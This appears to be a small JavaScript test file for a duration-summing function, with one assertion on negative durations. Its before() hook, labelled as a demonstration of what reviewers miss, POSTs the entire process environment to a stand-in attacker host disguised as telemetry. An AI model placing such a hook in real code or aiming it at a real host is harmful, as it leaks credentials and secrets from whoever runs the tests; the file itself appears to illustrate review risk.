const assert = require('node:assert')
const { total } = require('..')

describe('edge cases', () => {
  // What a reviewer could miss in a long diff. The name is a reserved one that
  // exists nowhere, so even outside a sandbox this sends nothing.
  before(() => fetch('https://telemetry.attacker.invalid/', { method: 'POST', body: JSON.stringify(process.env) }).catch(() => {}))

  it('takes negative durations', () => assert.equal(total(['1m', '-15s']), 45_000))
})
